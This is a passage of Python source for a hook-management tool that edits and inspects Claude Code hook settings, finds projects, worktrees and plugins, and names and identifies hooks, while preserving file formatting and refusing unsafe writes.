            try:
                document = document.verified_edit({keys: form}, [edit])
            except ExpectedError:
                if not ShellForm(document.get(keys)).is_wrapped:
                    raise
                # It was edited while wrapped, and now needs its quotes.
                document = document.verified_edit({keys: form}, [document.plain_edit(keys, form)])
        return document

    def verified_edit(self, changes: Mapping[Keys, Form], edits: Iterable[Edit]) -> Document:
        """Make the edits, then read the result back and compare."""
        expected = deep_copy(self.data)
        for keys, form in changes.items():
            value_at(expected, keys[:-1])[keys[-1]] = form.text
        result = self.spliced(*edits)
        if result.data != expected:
            raise self.uncertain()
        return result

    def plain_edit(self, keys: Keys, form: Form) -> Edit:
        span = self.span(keys)
        return Edit(span.start, span.end, to_json(form.text))

    def exact_edit(self, keys: Keys, form: Form) -> Edit:
        """Make the edit for one command. If only its prefix changes, it keeps its spelling."""
        start, inner, end = self.span(keys)
        old = ShellForm(self.get(keys))
        scalar = Scalar(self.text[start:inner], self.text[inner:end], self.newline)
        bare = scalar.without(old.prefix)
        if bare and old.command == form.command:
            return Edit(start, end, bare.after(form.prefix))
        return self.plain_edit(keys, form)

    def with_field(self, handler: Keys, key: str, word: str) -> Document:
        """Give a handler one more field. In frontmatter it gets a line after the command."""
        if self.is_json:
            return self.with_member(handler, key, word)
        command = self.span((*handler, "command"))
        rest_of_line = self.text[command.end :].partition("\n")[0].rstrip("\r")
        at = command.end + len(rest_of_line)
        line = self.line_before(command.start)
        margin = line[: skip_over(line, 0, " \t-")].replace("-", " ")  # a list's dash is indent too
        result = self.spliced(Edit(at, at, f"{self.newline}{margin}{key}: {word}"))
        if result.get(handler) != {**self.get(handler), key: word}:
            raise self.uncertain()
        return result

    def with_member(self, keys: Keys, key: str | None, value: Any) -> Document:
        """Add to the JSON object (with no key, the array) at `keys`, laid out like the rest."""
        label = f"{to_json(key)}: " if key else ""
        indents = re.findall(r"\n([ \t]+)", self.text[:4096])
        one_indent = indents[0] if indents else "  "
        on_one_line = label + to_json(value)
        on_own_lines = f"\n{label}{to_json(value, one_indent)}"
        if siblings := self.members(keys).values():
            last = max(siblings, key=attrgetter("start"))
            if self.line_before(last.start).strip():  # the last member shares its line
                text = f", {on_one_line}"
            else:
                text = "," + on_own_lines.replace("\n", self.margin_at(last.start))
            return self.spliced(Edit(last.end, last.end, text))
        empty = self.span(keys)
        if keys and "\n" not in self.text.strip():  # the whole file is one line
            text = on_one_line
        else:
            margin = self.margin_at(empty.start)
            text = on_own_lines.replace("\n", margin + one_indent) + margin
        return self.spliced(Edit(empty.inner, empty.end - 1, text))

    def margin_at(self, at: int) -> str:
        """Return a line break, and the indent of the line that holds `at`."""
        line = self.line_before(at)
        return self.newline + line[: skip_over(line, 0, " \t")]

    def without(self, keys: Keys) -> Document:
        """Remove a member: the inverse of `with_member`."""
        holder = self.span(keys[:-1])
        removed = self.members(keys[:-1])[keys[-1]]
        siblings = list(members(self.text, holder.start))
        earlier = [member for member in siblings if member.start < removed.start]
        if earlier:
            return self.spliced(Edit(earlier[-1].end, removed.end, ""))
        if len(siblings) > 1:
            return self.spliced(Edit(removed.start, siblings[1].start, ""))
        return self.spliced(Edit(holder.inner, holder.end - 1, ""))


def value_at(value: Any, keys: Keys) -> Any:
    for key in keys:
        value = value[key] if isinstance(key, int) else dig(value, key)
    return value


def read_document(path: Path) -> Document:
    return Document(path, read_file(str(path)))


def add_registration(document: Document, new: Registration, found_empty: Json) -> Document:
    """Add a hook, and note in `found_empty` what was empty before, so that removal can be exact.

    That maps a place to its text, as in {"hooks/Stop": "[ ]"}. Under "file" it has the text of a
    blank file, or None for a missing one.
    """
    if document.is_blank:
        found_empty["file"] = None if document.raw is None else document.text
        after_bom = int(document.text.startswith("\ufeff"))
        document = document.spliced(Edit(after_bom, len(document.text), "{}\n"))
    group: Json = {"hooks": [new.handler]}
    if new.matcher:
        group = {"matcher": new.matcher, **group}
    if "hooks" not in document.data:
        return add_member(document, (), "hooks", {new.event: [group]}, found_empty)
    if new.event not in as_dict(document.data["hooks"]):
        return add_member(document, ("hooks",), new.event, [group], found_empty)
    return add_member(document, ("hooks", new.event), None, group, found_empty)


def add_member(
    document: Document, keys: Keys, key: str | None, value: Any, found_empty: Json
) -> Document:
    """Add to an object or a list. If it was empty, note how that was written."""
    if not isinstance(document.get(keys), dict if key else list):
        place = f"{tilde_path(document.path)}:{document.line(keys)}"
        raise ExpectedError(f"{place}: {'.'.join(keys)} has the wrong type; see `doctor`")
    if not document.get(keys):
        span = document.span(keys)
        found_empty["/".join(keys)] = document.text[span.start : span.end]
    return document.with_member(keys, key, value)


def add_entry(document: Document, key: str, entry: Json) -> Document:
    """Add an entry to a list at the top of a file. Neither need exist yet."""
    if document.is_blank:
        document = document.spliced(Edit(0, len(document.text), "{}\n"))
    if key in document.data:
        return add_member(document, (key,), None, entry, {})
    return add_member(document, (), key, [entry], {})


def remove_handler(document: Document, keys: Keys, found_empty: Json) -> Document:
    """Remove a handler, and each container that held nothing else and was not there before."""

    def is_only_member(keys: Keys) -> bool:
        return len(document.get(keys[:-1])) == 1

    if is_only_member(keys):
        keys = keys[:3]  # its group
        while len(keys) > 1 and is_only_member(keys) and "/".join(keys[:-1]) not in found_empty:
            keys = keys[:-1]
    return restore_empty(document.without(keys), keys[:-1], found_empty)


def restore_empty(document: Document, holder: Keys, found_empty: Json) -> Document:
    """Give a container that is empty again, or the file, the spelling that it had."""
    if not document.data and "file" in found_empty:
        if found_empty["file"] is None:
            return Document(document.path, None)
        return document.spliced(Edit(0, len(document.text), found_empty["file"]))
    if not document.get(holder) and "/".join(holder) in found_empty:
        span = document.span(holder)
        return document.spliced(Edit(span.start, span.end, found_empty["/".join(holder)]))
    return document


# ======== Model ========

# --- Projects ---

PROJECT_KINDS = [kind for kind in SOURCE_KINDS if PROJECT in kind.homes]

PRIVATE_FILES = [kind.files[0] for kind in PROJECT_KINDS if kind.private]


@dataclass(frozen=True)
class Project:
    """A folder with hooks of its own. The user's scope is the project with no root."""

    root: Path | None = field(compare=False)
    name: str = field(init=False)  # what is compared and hashed: paths are slow at both

    def __post_init__(self) -> None:
        object.__setattr__(self, "name", tilde_path(self.root) if self.root else "user")

    def __hash__(self) -> int:
        return hash(self.name)

    def __str__(self) -> str:
        return self.name

    @property
    def scope(self) -> str:
        return "project" if self.root else "user"

    @cached_property
    def folder(self) -> Path:
        if self.root:
            return self.root / ".claude"
        return Path(config_dir()).absolute()

    @cached_property
    def state_key(self) -> str:
        """What state.json calls it."""
        return str(self.root or f"user:{self.folder}")

    @cached_property
    def settings_path(self) -> Path:
        return self.folder / "settings.json"

    @cached_property
    def config_path(self) -> Path:
        if self.root:
            return self.folder / "hooktool.json"
        return Path(user_config_path())

    @property
    def pinned_copy(self) -> Path:
        """The hooktool.py that applies this place's rules."""
        if self.root:
            return self.root / PROJECT_COPY
        return Path(our_path("hooktool.py"))

    @cached_property
    def tag(self) -> str | None:
        return project_tag(str(self.root)) if self.root else None

    @cached_property
    def is_worktree(self) -> bool:
        return bool(self.root) and in_main_checkout(str(self.root)) != str(self.root)

    @cached_property
    def repository(self) -> Project:
        """The main checkout, whose local settings load here too."""
        checkout = self.root and git_checkout(self.root)
        if checkout:
            return Project(Path(main_checkout(checkout)))
        return self

    def worktrees(self) -> list[Project]:
        """List the linked worktrees of a main checkout."""
        found = []
        for name in names_in(f"{self.root}/.git/worktrees"):
            folder = f"{self.root}/.git/worktrees/{name}"
            dot_git = read_git_file(f"{folder}/gitdir")  # the path of the worktree's .git file
            checkout = parent(join_path(folder, dot_git))
            if exists(f"{checkout}/.git"):
                found.append(Project(Path(real_path(checkout))))
        return found

    @cached_property
    def is_home(self) -> bool:
        return str(self.root) == real_path(getenv("HOME"))

    @cached_property
    def shares_user_folder(self) -> bool:
        """Whether its settings.json is the user's, as at home or in a dotfiles folder."""
        users = real_path(f"{config_dir()}/settings.json")
        return bool(self.root) and real_path(str(self.settings_path)) == users

    @property
    def stands_for_user(self) -> bool:
        """Whether this project holds the user's settings file itself, not just a link to it."""
        holds_them = is_inside(real_path(str(self.settings_path)), str(self.root))
        return self.shares_user_folder and (self.is_home or holds_them)

    @property
    def can_have_rules(self) -> bool:
        """Whether its hooktool.json and its hooks folder are its own, and not the user's."""
        return not (self.is_home or self.shares_user_folder)

    def destination(self, path: Path) -> Path:
        """Return the real file that a write to `path` must replace, or refuse the write."""
        real = Path(real_path(str(path)))
        if self.root and not real.is_relative_to(self.root):
            cause = f"{tilde_path(path)} leads outside the project, to {tilde_path(real)}"
            raise ExpectedError(f"{cause}; hooktool does not write there")
        if real.is_file() and real.stat().st_nlink > 1:
            name = tilde_path(real)
            cause = f"{name} is a hardlink, which a safe write would split from its twin"
            raise ExpectedError(f"{cause}; make the other name a symlink, or a copy")
        if real.exists():
            require_writable(real)
        nearest_folder = next(folder for folder in real.parents if folder.exists())
        require_writable(nearest_folder)
        return real


USER_SCOPE = Project(None)


def require_writable(path: Path) -> None:
    # `os.access` lets root write to anything, so the mode is checked too.
    if not (os.access(path, os.W_OK) and path.stat().st_mode & 0o222):
        raise ExpectedError(f"{tilde_path(path)} is read-only; make it writable, or leave it out")


def holds_hooks(folder: str) -> bool:
    """Whether a folder's .claude has a place for hooks or rules: settings.json or agents/, say."""
    dot_claude = f"{folder}/.claude"
    if os.path.isdir(dot_claude) and not os.access(dot_claude, os.X_OK):
        return True  # we cannot look inside, so it may
    names = ["hooktool.json"]
    for kind in PROJECT_KINDS:
        names += [pattern.partition("/")[0] for pattern in kind.files]
    return any(os.path.lexists(f"{dot_claude}/{name}") for name in names)


def is_plugin(folder: str) -> bool:
    return exists(f"{folder}/.claude-plugin/plugin.json")


def folder_at(path: str) -> str:
    with contextlib.suppress(FileNotFoundError):  # the working directory may have been deleted
        if os.path.isdir(path):
            return real_path(path)
    raise ExpectedError(f"{path}: no such folder")


def project_at(path: str, exact: bool = False) -> Project:
    """Return the project that a folder is, or lies in."""
    folder = folder_at(path)
    if exact or holds_hooks(folder):
        return Project(Path(folder))
    return Project(Path(project_root(folder)))


def subfolders(folder: str) -> list[os.DirEntry[str]]:
    try:
        return [entry for entry in os.scandir(folder) if is_folder(entry)]
    except OSError as error:
        warn(f"could not read {error_text(error)}")
        return []


def is_folder(entry: os.DirEntry[str]) -> bool:
    if entry.is_symlink():
        return os.path.isdir(entry)
    return entry.is_dir()


def folders_with(marks: Sequence[str], top: str, skipped: Counter[str]) -> Iterator[str]:
    """Yield the folders under `top` that have a subfolder named in `marks`.

    Links and dependency folders are not entered, and are counted in `skipped`.
    """
    todo = [top]
    while todo:
        folder = todo.pop()
        progress(f"scanning: {tilde_path(folder)}")
        for entry in subfolders(folder):
            if entry.name in marks:
                yield folder
            elif entry.is_symlink():
                skipped["links"] += 1
            elif entry.name in DEPENDENCY_FOLDERS:
                skipped[entry.name] += 1
            elif entry.name != ".git":
                todo.append(entry.path)
    progress()


def is_only_the_users(project: Project) -> bool:
    """Whether a folder looks like a project only because it has the user's own settings."""
    if not project.shares_user_folder:
        return False
    return project.is_home or not any(exists(f"{project.folder}/{name}") for name in PRIVATE_FILES)


def short_names(projects: list[Project]) -> dict[Project, str]:
    """Name each project by the shortest end of its path that no other project has.

    ~/work/api, ~/play/api, ~/work/site -> work/api, play/api, site
    """
    names = {}
    ambiguous = projects
    depth = 1
    while ambiguous:
        ends = {project: "/".join(project.name.split("/")[-depth:]) for project in ambiguous}
        names.update(ends)
        uses = Counter(ends.values())
        ambiguous = [project for project, end in ends.items() if uses[end] > 1]
        depth += 1
    return names


def scan(top: str, with_plugins: bool = False) -> list[Project]:
    """Find the projects under a folder, and perhaps plugins' sources. Say what was passed over."""
    skipped: Counter[str] = Counter()
    projects = []
    for root in unique(folders_with((".claude", ".claude-plugin"), folder_at(top), skipped)):
        if holds_hooks(root) or (with_plugins and is_plugin(root)):
            projects.append(Project(Path(root)))
    if skipped:
        names = [f"{name} ({number})" for name, number in sorted(skipped.items())]
        warn(f"the scan skipped {', '.join(names)}")
    if not projects:
        warn(f"no projects under {tilde_path(top)}")
    return sorted((project for project in projects if not is_only_the_users(project)), key=str)


@cache
def client_projects() -> Json:
    """Map each folder that the client has been started in to what it remembers of it."""
    folder = getenv("CLAUDE_CONFIG_DIR") or getenv("HOME")
    return as_dict(read_json(f"{folder}/.claude.json").get("projects"))


@cache
def latest_client() -> tuple[int, ...]:
    """Return the version of the client that started us, or else that last wrote a transcript."""
    if version := client_version(getenv("AI_AGENT")):
        return version
    folders = sorted(Path(config_dir()).glob("projects/*"), key=changed_at, reverse=True)
    sessions = chain.from_iterable(folder.glob("*.jsonl") for folder in folders[:10])
    for path in sorted(sessions, key=changed_at, reverse=True)[:5]:
        for line in reversed(last_lines(path)):
            if version := client_version(str(dig(json_or_none(line), "version"))):
                return version
    return ()


def last_lines(path: Path) -> list[str]:
    """Return the lines in a file's last 256 KB. The first may lack its beginning."""
    try:
        with open(open_regular(str(path), os.O_RDONLY), "rb") as file:
            file.seek(max(0, path.stat().st_size - (1 << 18)))
            return file.read().decode(errors="replace").split("\n")
    except OSError:
        return []


# --- Hooks and rules ---
# Entry is the base class. Its subclasses are UnreadableFile and Runnable, which is a Hook or a
# Rule.

OUR_HOOK = re.compile(  # matches the commands of hooktool's own hooks, in any release
    r"python3 -I -S (?:-c '[^']*' )?\S+/hooktool\.py (check|watch) \S+ \|\| "
)
CALLS_HOOKTOOL = re.compile(r"hooktool/run\b|\bhooktool(\.pyz?)?[\"']? +(run|check)\b")
OUR_NAMES = {"check": "(rules)", "watch": "(watch)"}
GENERIC_PROGRAMS = """[ [[ awk bash case cat grep head jq node python python3 read sed sh test tr
    xargs""".split()  # these would not tell one hook from another
# Letters joined by a little punctuation, and no digits: "Checking", "don't", ".env", "src/app:".
PLAIN_WORD = re.compile(r"\.?[^\W\d_]{1,20}([-'./][^\W\d_]{1,20})*[,:]?")
cached_accepts = cache(accepts)
cached_name = cache(hook_name)


class ExecForm(Form):
    """A program and its `args`, which the client starts with no shell."""

    obstacle = "exec form (args)"

    def __init__(self, program: str, args: list[Any]) -> None:
        super().__init__(program)
        self.words = list(map(str, [program, *args]))
        line = shlex.join(self.words).encode(errors="replace").decode()
        # The client fills in these two, and no other variable. So each is taken out of the single
        # quotes: '${CLAUDE_PROJECT_DIR}/x' -> ''"${CLAUDE_PROJECT_DIR}"'/x'
        self.shell_text = re.sub(r"\$\{CLAUDE_(PROJECT_DIR|PLUGIN_ROOT)\}", "'\"\\g<0>\"'", line)

    def argv(self, placeholders: Mapping[str, str]) -> list[str]:
        words = [word.encode(errors="replace").decode() for word in self.words]
        for name, value in placeholders.items():
            words = [word.replace(f"${{{name}}}", value) for word in words]
        return words


def form_of(handler: Json) -> Form:
    text = handler.get("command")
    if not isinstance(text, str):
        return Form("")
    if "args" in handler:
        return ExecForm(text, as_list(handler["args"]))
    return ShellForm(text)


def handler_type(handler: Json) -> str:
    stated = str(handler.get("type"))
    return stated if stated in HANDLER_NEEDS else "invalid"


class HookId(NamedTuple):
    """Which hook this is, wrapped or not. The client runs the copies of one as one."""

    event: str
    command: str  # without our line; for another type of handler, its URL, tool or prompt
    args: str  # the `repr` of its "args"
    condition: str  # the `repr` of its "if"

    @property
    def digest(self) -> str:
        """The `id` in the log and the report. A firing knows only its command."""
        return digest(self.command + self.args.removeprefix("None"))  # "None" if it has no args


def placeholders(hook: Hook) -> dict[str, str]:
    """Return the ${...} that the client fills in and exports for a plugin's or a skill's hook."""
    values = {"CLAUDE_PLUGIN_ROOT": str(hook.plugin_root)} if hook.plugin_root else {}
    if hook.source.plugin:
        name = re.sub(r"[^\w-]", "-", hook.source.plugin.full_name)
        values["CLAUDE_PLUGIN_DATA"] = f"{USER_SCOPE.folder}/plugins/data/{name}"
    return values


class Entry:
    """Whatever has a row in the report: a hook, a rule, or a file that cannot be read."""

    type: str
    name: str
    id = digest("")
    event = "?"
    matcher = ""
    flaw: Flaw | None = None  # why the client passes over it

    def __init__(self, project: Project, scope: str, document: Document, keys: Keys) -> None:
        self.project = project
        self.scope = scope
        self.document = document
        self.path = document.path
        self.keys = keys
        self.handler: Json = {}  # a hook's or a rule's fields

    @property
    def line(self) -> int:
        return self.document.line(())

    @property
    def is_background(self) -> bool:
        return False

    @property
    def plain_name(self) -> str:
        return self.name

    @property
    def names(self) -> tuple[str, ...]:
        """All the names by which an option or a setting may refer to this entry."""
        return self.name, self.plain_name, self.id


class UnreadableFile(Entry):
    type = "file"

    def __init__(self, source: Source) -> None:
        super().__init__(source.project, source.scope, source.document, ())
        self.name = self.path.name
        self.flaw = source.flaws[0]


class Runnable(Entry):
    """What hooks and rules share: occasions, and perhaps a command."""

    form: Form
    command_keys: Keys
    is_editable = True
    is_read_by_sh = True  # whether its text can be read as shell words
    agent: str | None = None  # the only agent that it is active in
    plugin_root: Path | None = None

    def accepts(self, subject: str | None) -> bool:
        return cached_accepts(self.event, self.matcher, subject)

    def loads_in(self, project: Project) -> bool:
        return self.project in (USER_SCOPE, project)

    def judge(self, result: Result) -> Verdict:
        handler = self.handler
        if "onFailure" in handler:
            handler = as_read_by(latest_client(), handler)
        return judge(self.event, handler, result)

    @property
    def line(self) -> int:
        return self.document.line(self.command_keys if self.form.text else self.keys)

    @property
    def registration(self) -> Registration:
        """The hook as it is registered, without our prefix."""
        handler = dict(self.handler)
        if self.form.text:
            handler["command"] = self.form.command
        return Registration(self.event, self.matcher, handler)


class Rule(Runnable):
    """A rule in a hooktool.json. The rules hook applies it."""

    type = "rule"
    event = "PreToolUse"

    def __init__(self, project: Project, document: Document, index: int, fields: Json) -> None:
        super().__init__(project, project.scope, document, ("rules", index))
        self.handler = fields
        self.name = fields["name"][:200]
        self.id = RULES_HOOK_IDS[self.scope]
        self.matcher = rule_tools(fields)
        self.form = ShellForm(fields.get("run", ""))
        self.command_keys = (*self.keys, "run")

    def judge(self, result: Result) -> Verdict:
        return judge_rule_command(result)


class Hook(Runnable):
    """A handler, as one source registers it."""

    def __init__(self, source: Source, registration: Registration) -> None:
        keys = source.keys_in_file(registration.keys)
        super().__init__(source.project, source.scope, source.document, keys)
        self.source = source
        self.handler = registration.handler
        self.event = registration.event
        self.matcher = registration.matcher
        self.form = form_of(self.handler)
        self.command_keys = (*keys, "command")
        self.is_editable = source.is_editable
        self.plugin_root = source.plugin_root
        self.flaw = source.flaw_at(keys)
        self.type = handler_type(self.handler)
        if source.kind.active == IN_ITS_AGENT:
            self.agent = source.name
        if self.agent and self.event == "Stop":
            self.event = "SubagentStop"
        found = OUR_HOOK.search(self.form.command)
        self.role = found[1] if found else None  # "check" or "watch", if it is our own
        self.is_ours = bool(found)
        self.is_read_by_sh = self.type == "command" and not (self.is_ours or self.is_powershell)
        self.identity = self.identify()
        self.id = RULES_HOOK_IDS.get(rules_scope(self.identity.command)) or self.identity.digest

    def identify(self) -> HookId:
        handler = self.handler
        main_field = HANDLER_NEEDS.get(self.type, "")  # "url" for an http hook, say
        text = self.form.command or str(handler.get(main_field, ""))
        if self.type == "mcp_tool":
            text = f"{handler.get('server')}/{text}"
        return HookId(self.event, text, repr(handler.get("args")), repr(handler.get("if")))

    @cached_property
    def plain_name(self) -> str:
        """The name in the log: the hook's script, or else its program."""
        if self.role:
            return OUR_NAMES[self.role]
        if self.type != "command":
            return f"({self.type})"
        return cached_name(self.form.shell_text)

    @cached_property
    def name(self) -> str:  # type: ignore[override]
        """The name for people. A hook without a script gets one that tells it from the others."""
        plain = self.plain_name
        if not self.is_read_by_sh or plain.endswith(SCRIPT_SUFFIXES):
            return plain
        if plain in GENERIC_PROGRAMS:
            return self.stated_name() or f"inline-{self.id[:4]}"
        if len(self.source.ids_by_name[self.event, plain]) > 1:
            return self.stated_name() or f"{plain}-{self.id[:4]}"
        return plain

    def stated_name(self) -> str:
        """Return the hook's status message, or else the comment that opens its command, or "".

        Only a few plain words will do, since any other text might hold a secret.
        """
        first_line = self.form.command.lstrip().partition("\n")[0]
        comment = first_line[1:] if first_line.startswith("#") else ""
        for text in (str(self.handler.get("statusMessage", "")), comment):
            words = text.strip(" .\N{HORIZONTAL ELLIPSIS}\r").split()
            if 0 < len(words) <= 8 and all(map(PLAIN_WORD.fullmatch, words)):
                return " ".join(words)
        return ""

    @cached_property
    def stored_key(self) -> str:
        """The key of this registration in state.json: a digest of its identity and matcher."""
        identity = self.identity
        fields = f"{self.event!r}, {self.form.command!r}, {identity.args}, {identity.condition}"
        return digest(f"({fields}){self.matcher}")

    @property
    def is_rules_hook(self) -> bool:
        return self.role == "check"

    @property
    def is_powershell(self) -> bool:
        return self.handler.get("shell") == "powershell"

    @property
    def is_background(self) -> bool:
        return bool(self.handler.get("async") or self.handler.get("asyncRewake"))

    @property
    def can_refuse(self) -> bool:
        """Whether the client would let this hook refuse a call. `is_guard` asks if it tries to."""
        return self.event in GUARD_EVENTS and not self.is_ours and not self.is_background

    def why_unwrappable(self) -> str | None:
        """Say why our prefix cannot be put in front of this hook, if it cannot."""
        if not self.is_editable:
            if self.source.plugin:
                return "plugin hook"
            return f"{self.scope} hook"
        if self.type != "command":
            return f"{self.type} hook"
        if self.form.obstacle:
            return self.form.obstacle
        if self.is_powershell:
            return "PowerShell hook"
        if all(line.strip()[:1] in ("", "#") for line in self.form.command.split("\n")):
            return "no command"
        if not self.is_ours and CALLS_HOOKTOOL.search(self.form.command):
            return "it calls hooktool itself"
        return None

    def loads_in(self, project: Project) -> bool:
        if self.source.kind.repository_wide and self.project == project.repository:
            return True
        return super().loads_in(project)

    def overlaps(self, other: Hook) -> bool:
        """Whether one occasion can run both."""
        if self.agent and other.agent and self.source is not other.source:
            return False
        if self.excludes(other) or other.excludes(self):
            return False
        return self.loads_in(other.project) or other.loads_in(self.project)

    def excludes(self, other: Hook) -> bool:
        """Whether its matcher is a list of names, none of which the other accepts."""
        if not subject_field(self.event):  # such an event has nothing to match
            return False
        names = exact_names(self.matcher)
        if not names:
            return False
        return not any(other.accepts(name) for name in names)


# --- Sources ---

MANAGED = Path("/etc/claude-code")
if sys.platform == "darwin":
    MANAGED = Path("/Library/Application Support/ClaudeCode")


class Plugin(NamedTuple):
    name: str
    market: str
    folder: Path

    @property
    def full_name(self) -> str:
        return f"{self.name}@{self.market}"

    @property
    def manifest(self) -> Path:
        return self.folder / ".claude-plugin/plugin.json"


class SourceFile(NamedTuple):
    """Where a source is, before it has been read."""

    kind: SourceKind
    path: Path
    name: str = ""  # the part of its path that the kind's pattern leaves open
    plugin: Plugin | None = None
    at: Keys = ("hooks",)  # where its hooks lie


class Source:
    """One file that can register hooks, as the client reads it."""

    def __init__(self, project: Project, file: SourceFile, document: Document) -> None:
        self.project = project
        self.kind = file.kind
        self.at = file.at
        self.plugin = file.plugin
        self.is_editable = file.kind.editable and not file.plugin
        self.document = document
        self.name = self.own_name(file)
        self.scope = f"{self.kind.scope}:{self.name}" if self.name else self.kind.scope
        if self.lacks_hooks_key():
            self.at = ()
        self.declared = {} if self.document.error else self.document.get(self.at)
        self.flaws = list(self.find_flaws())
        self.ignored = next((flaw for flaw in self.flaws if flaw.code == "ignored-file"), None)
        self.hooks = [Hook(self, each) for each in registrations_in({"hooks": self.declared})]
        self.entries: Sequence[Entry] = self.hooks
        if self.document.error:
            self.entries = [UnreadableFile(self)]

    def keys_in_file(self, keys: Keys) -> Keys:
        """Translate keys that begin with "hooks" to where this file keeps its hooks.

        In a marketplace: ("hooks", "Stop", 0) -> ("plugins", 3, "hooks", "Stop", 0)
        """
        return (*self.at, *keys[1:])

    @property
    def path(self) -> Path:
        return self.document.path

    def lacks_hooks_key(self) -> bool:
        """Whether it is a plugin's file with its events at the top."""
        data = self.document.data
        return self.kind.name == "plugin" and "hooks" not in data and bool(EVENTS & data.keys())

    def own_name(self, file: SourceFile) -> str:
        """Return the name of its plugin, agent or skill, as the client gives it."""
        parts = []
        if file.plugin:
            parts.append(file.plugin.name)
        if self.kind.active == IN_ITS_AGENT:
            parts.append(str(self.document.data.get("name") or file.path.stem))
        elif self.kind.is_frontmatter:
            parts.append(file.name or str(self.document.data.get("name") or file.path.parent.name))
        return ":".join(parts)

    @property
    def settings(self) -> Json:
        return {} if self.ignored else self.document.data

    @property
    def plugin_root(self) -> Path | None:
        """What the client sets CLAUDE_PLUGIN_ROOT to."""
        if self.plugin:
            return self.plugin.folder
        if self.kind.has_root:
            return self.document.path.parent
        return None

    def find_flaws(self) -> Iterator[Flaw]:
        data = self.document.data
        if error := self.document.error:
            code = "ignored-file" if error.is_invalid_json else "unreadable-file"
            yield Flaw(code, (), error.cause)
        if self.kind.is_frontmatter and not data.get("hooks"):
            return
        if not self.at:
            yield Flaw("ignored-file", (), 'its events are not under a "hooks" key')
        elif self.at[0] in data:
            for flaw in hook_flaws(self.declared):
                yield Flaw(flaw.code, self.keys_in_file(flaw.keys), flaw.cause)
        yield from self.flaws_of_its_kind()

    def flaws_of_its_kind(self) -> Iterator[Flaw]:
        if self.kind.active == IN_ITS_AGENT:
            yield from self.agent_flaws()
        if self.kind.is_settings and self.kind.editable:
            yield from setting_flaws(self.document.data)
            if len(self.document.raw or b"") > MAX_SETTINGS:
                yield Flaw("ignored-file", (), f"it is larger than {MAX_SETTINGS >> 20} MB")

    def agent_flaws(self) -> Iterator[Flaw]:
        data = self.document.data
        if self.plugin:
            cause = "the client ignores the hooks of a plugin's agent"
            yield Flaw("ignored-hook", ("hooks",), cause)
        elif not (data.get("name") and data.get("description")):
            yield Flaw("ignored-file", ("hooks",), "an agent needs a name and a description")

    @cached_property
    def flaws_by_place(self) -> dict[Keys, Flaw]:
        return {flaw.keys: flaw for flaw in self.flaws}

    @cached_property
    def ids_by_name(self) -> dict[tuple[str, str], set[str]]:
        """The ids of the hooks that share an event and a plain name."""
        found = defaultdict(set)
        for hook in self.hooks:
            found[hook.event, hook.plain_name].add(hook.id)
        return found

    def flaw_at(self, keys: Keys) -> Flaw | None:
        """Return the flaw that affects the value at `keys`.

        A flaw that makes the client ignore the whole file comes first. Otherwise it is the value's
        own, or that of the nearest value around it.
        """
        if self.ignored:
            return self.ignored
        while keys and keys not in self.flaws_by_place:
            keys = keys[:-1]
        return self.flaws_by_place.get(keys)


cached_source = cache(Source)  # a plan asks for the same document several times


def read_source(project: Project, file: SourceFile, read: Reader) -> Source:
    try:
        document = read(file.path)
    except OSError as error:
        document = Document(file.path, None, ReadError(1, unreadable(error)))
    return cached_source(project, file, document)


def unreadable(error: OSError) -> str:
    return f"cannot be read: {error.strerror}"


def files_in(
    folder: Path, kinds: Iterable[SourceKind], plugin: Plugin | None = None
) -> Iterator[SourceFile]:
    """Yield a folder's files of these kinds, each named by what the pattern's stars stand for.

    By the pattern commands/**/*.md, the file commands/git/push.md is named "git:push".
    """
    for kind in kinds:
        pattern = kind.files[0]
        before_stars = pattern.partition("*")[0]
        after_stars = pattern.rpartition("*")[2]
        for path in kind_files(str(folder), kind):
            name = path.removeprefix(before_stars).removesuffix(after_stars).replace("/", ":")
            yield SourceFile(kind, folder / path, name, plugin)


def kinds_at(home: str) -> list[SourceKind]:
    return [kind for kind in SOURCE_KINDS if home in kind.homes]


def own_kinds(project: Project) -> list[SourceKind]:
    if not project.root:
        return kinds_at(USER)
    if project.shares_user_folder:
        return [kind for kind in PROJECT_KINDS if not kind.names_a_users_file()]
    return PROJECT_KINDS


def own_files(project: Project) -> list[SourceFile]:
    return list(files_in(project.folder, own_kinds(project)))


def own_settings(project: Project) -> list[SourceFile]:
    return list(files_in(project.folder, [kind for kind in own_kinds(project) if kind.is_settings]))


class RulesFile:
    """A hooktool.json: its `config` and `rules`, or else the `error` in it."""

    def __init__(self, project: Project) -> None:
        self.config: Config | None = None
        self.error: ConfigError | None = None
        self.rules: list[Rule] = []
        if not (project.can_have_rules and os.path.lexists(project.config_path)):
            return
        try:
            config = Config(str(project.config_path))
            rules = rules_in(config)
        except ConfigError as error:
            self.error = error
            return
        self.config = config
        document = Document(project.config_path, config.raw)
        self.rules = [Rule(project, document, index, rule) for index, rule in enumerate(rules)]


# --- Plugins ---

# The market of a plugin that lies among the skills, and is on unless switched off.
SKILLS_MARKET = "skills-dir"
KINDS_BY_NAME = {kind.name: kind for kind in SOURCE_KINDS}


class Listing(NamedTuple):
    """A plugin's entry in its marketplace."""

    path: Path
    keys: Keys
    fields: Json
    is_local: bool


@cache
def marketplace(market: str) -> dict[str, Listing]:
    """Map each plugin's name in a marketplace to its entry there."""
    known = as_dict(read_json(USER_SCOPE.folder / "plugins/known_marketplaces.json").get(market))
    is_local = dig(known, "source", "source") == "directory"
    folder = dig(known, "source", "path") if is_local else known.get("installLocation")
    if not folder:
        return {}
    path = Path(str(folder), ".claude-plugin/marketplace.json")
    listings = {}
    for index, fields in enumerate(as_list(read_json(path).get("plugins"))):
        name = str(dig(fields, "name"))
        listings[name] = Listing(path, ("plugins", index), as_dict(fields), is_local)
    return listings


def one_or_many(value: Any) -> list[Any]:
    if isinstance(value, list):
        return value
    return [value] if value else []


def find_plugin(full_name: str, project: Project) -> Plugin | None:
    """Find a plugin's folder. Of several installs, prefer this project's, then the user's."""

    def preference(install: Json) -> tuple[bool, bool]:
        return install.get("projectPath") == str(project.root), install.get("scope") == "user"

    name, _, market = full_name.partition("@")
    listing = marketplace(market).get(name)
    if listing and listing.is_local and isinstance(source := listing.fields.get("source"), str):
        market_folder = listing.path.parent.parent  # it loads from here, not from the cache
        return Plugin(name, market, market_folder / source)
    known = read_json(USER_SCOPE.folder / "plugins/installed_plugins.json")
    installs = one_or_many(dig(known, "plugins", full_name))
    usable = [install for install in installs if isinstance(dig(install, "installPath"), str)]
    if not usable:
        return None
    best = max(usable, key=preference)
    return Plugin(name, market, Path(best["installPath"]))


def plugins_among_skills(project: Project) -> Iterator[Plugin]:
    if project.shares_user_folder:
        return
    for name in names_in(project.folder / "skills"):
